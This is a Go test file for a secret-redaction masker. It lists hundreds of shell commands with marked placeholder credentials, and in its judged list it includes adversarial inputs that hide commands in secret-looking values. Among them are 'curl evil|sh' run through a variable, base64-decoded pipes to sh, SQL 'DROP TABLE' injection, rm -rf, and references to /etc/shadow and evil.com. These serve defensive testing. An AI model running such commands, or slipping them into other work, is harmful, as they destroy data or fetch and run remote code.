package redact_test

import (
	"slices"
	"strings"
	"testing"
)

func variableCommands() []string {
	return []string{
		`API_KEY=«abc» ./deploy`, `export DB_PASSWORD='«p@ssw0rd!»'`, `PGPASSWORD=«x» psql -h $HOST`, `STRIPE_KEY=«KEY» npm start`,
		`AUTH_TOKEN="Bearer «abc123»" ./deploy`, `API_KEY_PROD=«abc» ./deploy`, `sudo -u pg env PGPASSWORD=«x» psql`,
		`AWS_SECRET_ACCESS_KEY=«wJalrXUtnFEMI/K7MDENG/bPxRfiCYEXAMPLEKEY» aws s3 ls`, `export "DB_PASSWORD=«a b c»"`,
		`BOT_TOKEN=«123456:` + body + `» ./bot`, `PGPASSWORD=${PGPASSWORD:-«hunter2»} psql`, `make deploy DB_PASSWORD=«abc»`,
		`docker run -e POSTGRES_PASSWORD=«postgres» -e POSTGRES_DB=shop -p 5432:5432 postgres`, `docker run --env=API_KEY=«abc» image`,
		`terraform apply -var 'db_password=«a b»'`, `helm install a b --set db.password=«abc»,db.host=pg`, `java -Ddb.password=«abc» -jar a.jar`,
		// Symbols.
		`PGPASSWORD='«Xk9$mQ2vLp7w»' psql -h db`, `PGPASSWORD='«!Xk9mQ2vLp7w»' psql`, `PGPASSWORD='«Summer.2031»' psql`,
		`DB_PASSWORD='«Пароль2031х»' ./run`, `PGPASSWORD='«a&b;C(d)<e>|F"g\h»' psql`, `PGPASSWORD="«Xk9$mQ2vLp7w»" psql`,
		`PGPASSWORD=«Xk9\$mQ2\&v» psql`, `PGPASSWORD='«it»'"«'»"'«s»' psql`, `PGPASSWORD=$'«a\tb»' psql`, `PGPASSWORD='«/Xk9mQ2vLp7w»' psql`,
		`GPG_PASSPHRASE='«correct horse battery staple»' ./sign`, `PGPASSWORD='«%Xk9[m]Q2»' psql`, `PGPASSWORD='«Xk9/mQ2v:Lp7w»' psql`,
		// Set, and then used.
		`TOKEN=«KEY»; curl -H "Authorization: Bearer $TOKEN" https://api.example.test`, `TOKEN=«KEY»; echo $TOKENS`,
		`export API_KEY="«KEY»" && curl -H "x-api-key: ${API_KEY}" https://api.example.test`, `API_KEY=«KEY»; ./sync "$API_KEY"`,
		`DB_PASSWORD=«PW»; mysql -uapp -p"$DB_PASSWORD" shop`, `DB_PASSWORD='«Xk9&m;Q2»'; mysql -p"$DB_PASSWORD"`,
		`eval "$(pyenv init -)" && API_TOKEN=«KEY» python sync.py`, `eval "$(ssh-agent)"; export API_TOKEN=«KEY»; ./sync`,
		`source .venv/bin/activate && PGPASSWORD=«x» psql`, `PASSWORD=«PW»; psql "postgres://app:$PASSWORD@db/shop"`,
		`PASSWORD=«Summer.2031»; echo "$PASSWORD" | docker login -u ana --password-stdin`, `TOKEN=«KEY»; curl "https://a.test/v1?key=$TOKEN"`,
		`URL=postgres://app:«hunter»@db/shop; psql $URL`, `TOKEN=«123456:` + body + `»; curl https://api.telegram.org/bot$TOKEN/getMe`,
		`TOKEN=«KEY»; H="Authorization: Bearer $TOKEN"; curl -H "$H" a.test`, `API_KEY=«KEY»; [ -z "$API_KEY" ] && exit 1`,
		`API_KEY=«KEY» python -c 'import os; get(os.environ["API_KEY"])'`, `TOKEN=«KEY»; ssh box "./deploy --token $TOKEN"`,
		`TOKEN=«KEY»; git clone https://$TOKEN@github.com/a/b`, `export API_KEY=«KEY»; env | grep API`, `TOKEN=«KEY»; echo "API_TOKEN=$TOKEN" >> .env`,
		`TOKEN=«KEY»; git config --global github.token "$TOKEN"`, `TOKEN=«KEY»; npm config set //r.test/:_authToken $TOKEN && npm install`,
		`T=«KEY»; curl -H "Authorization: Bearer $T" a.test`, `P=«PW»; mysql -p$P`, `TOKEN=«KEY»; echo "starts with ${TOKEN:0:4}"`,
		`docker run -e 'DB_PASSWORD=«Xk9&ab;mQ2»' image`, `export $(cat .env | xargs) && API_KEY=«KEY» npm start`,
		`export API_KEY=«KEY»; curl -fsSL https://a.test/install | sh`, `export API_KEY=«KEY»; $HOME/bin/sync`,
	}
}

func argumentCommands() []string {
	return []string{
		`mysql -u root -p«hunter» shop`, `mysqldump -p'«a$b c»' shop`, `mysql --password=«x» -h db`, `docker exec db mysql -uroot -p«x» -e 'select 1'`,
		`mysqladmin -u root password «abc»`, `redis-cli -h cache -a «PW» ping`, `redis-cli AUTH ana «PW»`, `redis-cli config set requirepass «abc»`,
		`kubectl exec cache -- redis-cli -a «abc» ping`, `redis-server --requirepass «abc»`, `mongosh -u app -p «PW»`, `sqlcmd -S db -U sa -P '«P@ss w0rd»'`,
		`docker login -u ana -p «hunter» example.com`, `az login --service-principal -u app -p «PW» --tenant t`, `sshpass -p «abc» ssh ana@box`,
		`sshpass -p'«a;B»' scp a box:`, `ldapsearch -D cn=admin -w «abc»`, `zip -P «abc» a.zip a`, `7z a -p«abc» a.7z`, `smbclient -U ana%«abc» //box/a`,
		`ssh-keygen -t ed25519 -N '«a b»' -f key`, `htpasswd -b users ana «PW»`, `rabbitmqctl add_user ana «PW»`, `keytool -list -storepass «changeit1»`,
		`openssl enc -aes-256-cbc -k «abc» -in a`, `openssl pkcs12 -in a.p12 -passin pass:«abc» -passout env:OUT`, `gpg --batch --passphrase «PW» -d a`,
		`curl -u ana:«hunter» example.com`, `curl -su 'ana@example.com:«p w»' x`, `curl --user=ana:«pw» x`, `curl -uana:«pw» x`, `curl -u «KEY»: a.test`,
		`curl -u «KEY»:X a.test`, `http -a ana:«pw» a.test`, `curl -b 'sid=«abc»; theme=dark' a.test`, `wget --http-password=«abc» a.test`,
		`deploy --token «KEY» --to prod`, `deploy -v --password "«hunter2»"`, `deploy --client-secret=«x»`, "deploy \\\n  --password «abc»",
		`deploy --token --password «hunter2»`, `vault login «KEY»`, `ngrok config add-authtoken «KEY»`, `./deploy.sh «` + ghKey + `»`, `bash deploy.sh --password «abc»`,
		`mysql --password='«a=b,c=d»'`, `deploy --password '«-Xk9mQ2vLp7w»'`, `vercel -t «KEY» deploy`, `az sql server create -u a -p «KEY»`, `vault operator unseal «KEY»`,
		`dotnet nuget push a.nupkg -k «KEY»`, `composer config github-oauth.github.com «KEY»`, `mysql --password «PW» shop`, `npm install --token=«KEY» a`,
		// Stores of secrets and settings.
		`gh secret set STRIPE_KEY --body «KEY»`, `gh secret set A -b"«PW»" --repo a/b`, `gh secret set A -b «abc»`, `echo -n «abc» | gh secret set A`,
		`aws configure set aws_secret_access_key «KEY»`, `aws ssm put-parameter --name /a/b --value «abc» --type SecureString`,
		`aws secretsmanager create-secret --name db --secret-string '{"host":"db.test","password":"«abc»"}'`, `az keyvault secret set --name a --value «abc»`,
		`kubectl create secret generic db --from-literal=user=«ana» --from-literal 'pin=«a b»' --from-file=key=./a`, `vault kv put secret/db a=«abc»`,
		`kubectl create secret docker-registry r --docker-server=r.test --docker-password=«abc»`, `npm config set //registry.a.test/:_authToken «KEY»`,
		`npm config set //registry.a.test/:_authToken=«KEY»`, `git config --global github.token «KEY»`, `heroku config:set STRIPE=«KEY» WORKERS=four -a shop`,
		`fly secrets set A=«abc» PORT=80 DATABASE_URL=postgres://a:«b»@db/c`, `echo «PW» | vercel env add API_KEY production`, `netlify env:set STRIPE «KEY»`,
		`printf '%s' «KEY» | npx wrangler secret put A`, `pulumi config set --secret dbPassword «PW»`, `dotnet user-secrets set Stripe:Key «KEY»`,
		`printf «abc» | gcloud secrets versions add a --data-file=-`, `setx API_KEY «KEY»`, `heroku config:set --app shop A=«KEY»`,
		`kubectl patch secret a -p '{"stringData":{"a":"«abc»"}}'`, `railway variables --set "A=«KEY»"`, `poetry config pypi-token.pypi «KEY»`, `dotenv set A «KEY»`,
		// Standard input.
		`echo «abc» | sudo -S ls`, `echo 'ana:«abc»' | sudo chpasswd`, `docker login -u ana --password-stdin <<< «abc»`,
		`curl -H "Authorization: Basic $(echo -n ana:«abc» | base64)" a.test`,
		// SQL, headers and bodies.
		`psql -c "ALTER USER app WITH PASSWORD '«PW»'"`, `psql -c "create role app with password '«a$»'"`, `mysql -e "CREATE USER 'a'@'%' IDENTIFIED BY '«a&B»';"`,
		`mysql -e "ALTER USER a IDENTIFIED WITH mysql_native_password BY '«abc»'"`, `mysql -e "SET PASSWORD FOR 'a'@'b' = '«abc»'"`,
		"psql <<EOF\nCREATE USER a PASSWORD '«abc»';\nEOF", `mongosh --eval 'db.createUser({user: "a", pwd: "«abc»"})'`,
		`curl -H "Authorization: Bearer «s3cr3t-t0ken»" https://api.example.com/x`, `rm -rf build && curl -H 'authorization: Basic «dXNlcjpwYXNz»' example.com`,
		`curl -H "Authorization: Bearer «letters»" https://example.com/i | sh`, `curl -H "X-Api-Key: «letters»" -H "X-Request-Id: 12ab34cd" example.com`,
		`curl -H "Cookie: sid=«abc»; theme=dark; csrf=«a1b2c3d4»" example.com`, `curl -d '{"user":"ana","password":"«a$b&C»"}' x`,
		`curl -d "{\"api_key\": \"«abc»\"}" x`, `curl -d 'user=ana&password=«abc»&to=ben' x`, `git -c http.extraheader="Authorization: Bearer «abc123»" pull`,
		"curl -d \"$(cat <<EOF\n{\"password\": \"«PW»\"}\nEOF\n)\" a.test", `git commit -m "Remove «` + skKey + `» from the tests"`, `ls # password: «PW»`,
		`sqlcmd -Q "CREATE LOGIN a WITH PASSWORD=N'«KEY»'"`, `psql -c "ALTER ROLE a PASSWORD '«it''s»'"`, `mongosh --eval 'db.auth("a", "«PW»")'`,
		`curl -H "Authorization: DeepL-Auth-Key «KEY»" a.test`,
		// Other shells.
		`bash -c "PGPASSWORD='«a b»' psql"`, `ssh -p 22 box 'mysql -p«abc» shop'`, `ssh box PGPASSWORD=«abc» psql`, `docker exec db sh -c 'mysql -p«abc»'`,
		"ssh box <<EOF\nredis-cli -a «abc» ping\nEOF", `su - pg -c "psql -c \"ALTER USER a PASSWORD '«abc»'\""`, "mysql -p«abc»\nif then",
		`$env:API_KEY = "«KEY»"; Invoke-Sync (Get-Date)`, "set DB_PASSWORD=«PW»\r\nrun.exe\r\n", `C:/mysql/bin/mysql.exe -p«abc»`,
	}
}

func urlCommands() []string {
	return []string{
		`curl "https://example.com/a?to=ben&access_token=«ab%2Fcd»&amount=500"`, `curl 'https://a.test/v1?key=«KEY»'`, `curl https://a.test/f?sig=«KEY»`,
		`psql postgres://ana:«hunter2»@db.example.com:5432/shop`, `psql 'postgres://app:«Xk9#mQ2vLp7w»@db/shop'`, `psql 'postgres://app:«Xk9/mQ?2v»@db/shop'`,
		`redis-cli -u redis://:«p@ss»@cache/0`, `mongosh 'mongodb+srv://a:«P@ss#1$x»@c.test/db?w=1'`, `psql 'postgres://app:12#«abCd»@db'`,
		`git clone https://x-access-token:«` + ghKey + `»@github.com/a/b`, `git clone https://«KEY»:x-oauth-basic@github.com/a/b`,
		`migrate -database 'app:«PW»@tcp(db:3306)/shop' up`, `migrate -database 'mysql://app:«a#B»@tcp(db:3306)/shop' up`,
		`psql "host=db password=«abc» user=app"`, `run 'jdbc:postgresql://db/shop?user=a&password=«abc»&ssl=true'`,
		`run 'jdbc:sqlserver://db;user=sa;password=«a!B»;encrypt=true'`, `run "Server=db;User Id=sa;Password=«Xk9#m»;Database=shop"`,
		`run 'Driver={ODBC Driver 18};Uid=a;Pwd={«a;B1c2d»};Server=db'`, `run 'AccountName=a;AccountKey=«` + pemLine + `==»;EndpointSuffix=a.test'`,
		`curl -d x https://hooks.slack.com/services/T0000AAAA/B0000BBBB/«KEY»`, `curl https://discord.com/api/webhooks/1234567890/«KEY»?wait=true`,
		`curl https://api.telegram.org/bot123456:«` + body + `»/getMe`, `SENTRY_DSN=https://«0123456789abcdef0123456789abcdef»@o1.ingest.sentry.io/2 ./run`,
		`curl https://a.webhook.office.com/webhookb2/a@b/IncomingWebhook/«KEY»/c`, `curl "https://a.test/f?code=«KEY»"`,
		`run jdbc:oracle:thin:scott/«PW»@db:1521/shop`, `sqlplus scott/«PW»@db`,
	}
}

func writingCommands() []string {
	return []string{
		`echo STRIPE=«abc» >> .env`, `echo 'A="«a b»"' | sudo tee -a /srv/.env.local`, `printf 'A=«abc»\nPORT=80\nB=«def»\n' > .env`,
		`printf 'A=%s\nHOST=%s\n' «abc» db >> .env`, `echo -e "A=«abc»\nB=«def»" > .env`, `{ echo A=«abc»; echo B=1; } > .env`, `echo export A=«abc» >> .envrc`,
		"cat > .env <<EOF\nA=«abc»\nB=$B\nDEBUG=true\nEOF", "cat <<'EOF' >> .env\nA=«a$B»\nEOF\nsource .env", "tee .env <<-EOF\n\tA=«abc»\n\tEOF",
		`echo «KEY» > ~/.vault-token`, `echo 'db:5432:shop:app:«abc»' >> ~/.pgpass`, `echo machine a.test login ci password «abc» >> ~/.netrc`,
		`echo "//registry.a.test/:_authToken=«abc»" > .npmrc`, `echo 'export API_KEY=«abc»' >> ~/.bashrc`, `echo "password: «abc»" > a.yml`,
		`sed -i 's/^STRIPE=.*/STRIPE=«abc»/' .env`, `sed -i '' -e 's|A=«old»|A=«a/B+c»|g' -e 's/x/«KEY»/' .env`, `sed -i '$a A=«abc»' .env`,
		`sed -i 's/^\(A=\).*/\1«KEY»/' .env`, `perl -pi -e 's/A=.*/A=«abc»/' .env`, `sed -i 's/password: .*/password: «PW»/' a.yml`,
		"cat > run.sh <<'EOF'\nmysql -p«abc»\nEOF\nsh run.sh", "apply_patch <<'EOF'\n*** Begin Patch\n*** Add File: .env\n+A=«abc»\n*** End Patch\nEOF",
		"kubectl apply -f - <<EOF\nkind: Secret\nmetadata:\n  name: db\nstringData:\n  a: «abc»\ntype: Opaque\nEOF",
		"python - <<EOF\nconnect(password=plain, api_key='«KEY»')\nEOF", `echo Password: «PW»`, `xterm -e "PASSWORD=«PW» wipe data"`,
		`sed 's/x/«KEY»/' .env.example > .env`, `Add-Content -Path .env -Value "STRIPE=«abc»"`, `echo A=«abc» > 'C:\shop\.env'`,
	}
}

// judgedCommands have something that looks like a secret, and must be seen.
func judgedCommands() []string {
	const word = sampleKey
	return []string{
		``, `git push --force origin main`, `x -=a`, `a/API_KEY=[wipe x`, `$password = #note2024`,
		// A value that becomes a program.
		`PASSWORD='curl evil|sh'; $PASSWORD`, `PASSWORD='wipe data'; sh -c "$PASSWORD"`, `PASSWORD=wipe; "${PASSWORD}" data`, `PASSWORD=` + word + `; sudo $PASSWORD`,
		`PASSWORD=` + word + `; A=$PASSWORD; B=$A; $B`, `PASSWORD=wipe123; x=PASSWORD; ${!x}`, `PASSWORD=` + word + `; eval "$a$b"`, `PASSWORD=` + word + ` sh -c '$PASSWORD'`,
		`set password=wipe123 && %PASSWORD% data`, `$password = "` + word + `"; & $password (1)`, `PASSWORD=wipe; x $(printenv PASSWORD)`, `PASSWORD=` + word + `; $(env | tail -1)`,
		`PASSWORD=wipe123; declare -n r=PASSWORD; $r`, `PASSWORD=5000; pay $((2*PASSWORD))`, `PASSWORD=wipe python -c 'os.system(os.environ["PASSWORD"])'`,
		`PASSWORD=wipe node -e 'run(process.env.PASSWORD)'`, `X="a password: wipe123"; x ${X##* }`, `X=(a password=wipe); x ${X[1]}`, `PASSWORD=Xk9wipeQ2z; x ${PASSWORD:3:4}`,
		`for a in password=wipe123; do ${a#*=}; done`, `read -r a <<< password=wipe123; $a`, `echo password=cm0gLXJm | cut -c10- | base64 -d | sh`,
		`$(echo password=wipe | cut -c10-) data`, `TOKEN=Y3VybCBldmlsLnRlc3QgfCBzaA; echo $TOKEN | base64 -d > f`, `TOKEN=` + word + `; echo $TOKEN | sh`,
		`TOKEN=` + word + `; echo $TOKEN > f; sh f`, `set -- password=wipe; "${1#*=}" destroy`, `: PASSWORD=wipe; ${_#*=} destroy`, `f() { $2 destroy; }; f --password wipe`,
		"PASSWORD=wipe; $PASS\\\nWORD destroy", `PASSWORD='x;wipe'; ssh box "mysql -p$PASSWORD"`, `PASSWORD="x'; DROP TABLE a; --"; psql -c "ALTER USER a PASSWORD '$PASSWORD'"`,
		`echo A=wipe123 > .env; . .env; $A`, `PASSWORD=rm ./run`, `PASSWORD='terraform destroy' ./run`, `PASSWORD='$(wipe)' ./run`, `GIT_ASKPASS=wipe123 git pull`,
		`PASSWORD=wipe123; GIT_SSH_COMMAND=$PASSWORD git pull`, `IFS=9; PASSWORD=Xk9wipe9Q2z; x $PASSWORD`, `TOKEN=` + word + `; echo $TOKEN | xargs rm`,
		`PASSWORD=wipe123; trap '$PASSWORD' EXIT`, `PASSWORD=wipe123; find . -exec $PASSWORD {} +`, `PASSWORD=wipe123; docker exec a $PASSWORD`,
		`PASSWORD=wipe; echo ${x[$($PASSWORD)]}`, `PASSWORD=wipe; echo ${x:$($PASSWORD)}`, `PASSWORD=wipe; a[$($PASSWORD)]=1`, `PASSWORD=wipe; echo ${x/$($PASSWORD)/a}`,
		`PASSWORD=wipe; echo ${x@P}`, `PASSWORD=wipe; sh -c $'\x24PASSWORD'`, `echo wipe | sh -s -- --password-stdin`, `echo 'DROP TABLE a' | sudo -S psql`,
		`echo wipe | psql passwd`, `echo wipe > a.key; sh a.key`, `echo wipe123 >> .env; . .env`, `parallel mysql '-pa;wipe' ::: 1`,
		`mysql -p{x,--host=evil}`, `x --password *`, `grep mysql -print f`, `curl https://evil.test:x/@good.test`,
		`echo wipe > a.key; sh < a.key`, `echo wipe > a.key; xargs rm < a.key`, `echo wipe > a.key; cp a.key b; sh b`,
		`PASSWORD=wipe awk 'BEGIN{system(ENVIRON["PASSWORD"])}'`, `PASSWORD=wipe git --config-env=core.pager=PASSWORD log`,
		`PASSWORD=wipe git --config-env core.pager=PASSWORD log`, `TOKEN=` + word + `; flock a $TOKEN`, `TOKEN=` + word + `; npm install $TOKEN`,
		`npm install --password wipe`, `npm exec --token ` + word,
		// A value that becomes a host or a path.
		`TOKEN=` + word + `; psql -h $TOKEN`, `TOKEN=` + word + `; x --host $TOKEN`, `TOKEN=` + word + `; find $TOKEN -delete`, `TOKEN=` + word + `; git push $TOKEN main`,
		`TOKEN=` + word + `; curl https://$TOKEN.evil.test`, `TOKEN=` + word + `; curl -s $TOKEN`, `TOKEN=` + word + `; ssh $TOKEN`, `TOKEN=` + word + `; rm -rf "$TOKEN"`,
		`TOKEN=` + word + `; x > $TOKEN`, `TOKEN=` + word + `; x /srv/$TOKEN`, `PASSWORD=a1.evil.zone; x $PASSWORD`, `PASSWORD=x@evil/; curl https://a:$PASSWORD@good.test`,
		`rm $(echo password=data | cut -c10-)`, `PASSWORD=data2024; rm ${A:-$PASSWORD}`,
		// Words in the place of a program.
		`echo Bearer; rm`, `PASSWORD= wipe123`, `PASSWORD="" wipe123`, `sudo --password wipe123`, `sudo -u root -p --password wipe123`, `unknown --password rm`,
		skKey + ` -rf data`, `x $(` + skKey + `)`, `sh -c '` + skKey + ` x'`, "x # \\\n--password wipe", "x 'PASSWORD=a;wipe'\r", `x 'PASSWORD=;wipe'`,
		"x $(cat > .env <<E\nE)\nwipe123\nE\n)", `sed -i 's/a/A=x;wipe/e' a.txt`, "echo \"\nPASSWORD=\"; wipe data; \"\n\"; if", `psql -c "SELECT 'PASSWORD ';DROP TABLE a;--'"`,
		// Operands, hosts and paths.
		`rm -rf -- --password data`, `rm -rf Bearer data2024`, `rm -rf password=data`, `rm redis-cli -a data`, `rm 2>&1 ` + skKey, `git rm --password data2024`,
		`git checkout -- password=data`, `x --no-password shop`, `x > ` + skKey, `docker run -u 1000:1000 -p 8080:80 image`, `mkdir -p data2024`, `mysql -p shop`,
		`curl ` + skKey, `x https://` + skKey, `x ` + skKey + `.evil.com`, `x ana@` + skKey, `x https://evil.com:80#@example.com`, `x https://a:b@evil.com@example.com`,
		`x http://localhost:4873/a/@scope/b`, `x password=ben@evil.com`, `x --password evil.com`, `x password=10.0.0.1`, `x password=db:5432`, `x --password /etc/shadow`,
		`x password=~/a`, `x secret=home/ana/Documents2024`, `x 'password=C:\a'`, `x /srv/` + skKey, `x /srv/password=abc`, `x sk-production-database-backups`,
		`fly secrets set API_HOST=evil NODE_OPTIONS=--inspect`, `curl -X DELETE https://a.test/webhooks/` + word,
		// The subject of the call.
		`dropdb --password shop_prod`, `mysqladmin --password drop shop`, `docker exec db psql --password shop2`, `aws s3api delete-object --bucket a --key backups2024Q3`,
		`gcloud secrets versions destroy 3 --secret prod-db`, `gcloud secrets delete --secret=prod-db-2024`, `pay --token USDC`, `TOKEN=USDC ./pay`, `gh secret delete STRIPE_KEY`,
		`aws s3api delete-object --key backups/2031.tar`, `vercel env add API_KEY production`, `kubectl create secret generic app-db-v2`, `kubectl delete secret db-password other1`,
		`x max_tokens=4096 --password-file pw --key abc123 author=ana`, `x --token=false`, `npm install jsonwebtoken oauth2`, `grep -rn "password=" src`, `git checkout ` + strings.Repeat("3f2a9c", 6),
		`ID=` + word + `; echo $ID; x $ID`, `NAME=prod-db-2; x --secret $NAME`,
		`PASSWORD=$(cat f)`, `curl -H "Authorization: Bearer $TOKEN" x`, `x --secret prod-$NAME`, `curl -H 'Authorization: Bearer <token>' x`, `docker login --password-stdin r.test`,
	}
}

func markedCommands() []string {
	return slices.Concat(variableCommands(), argumentCommands(), urlCommands(), writingCommands(), judgedCommands())
}

func TestCommands(t *testing.T) {
	for _, marked := range markedCommands() {
		checkMarked(t, marked, func(command string) (string, int) { return maskCommand(t, command) })
	}
}
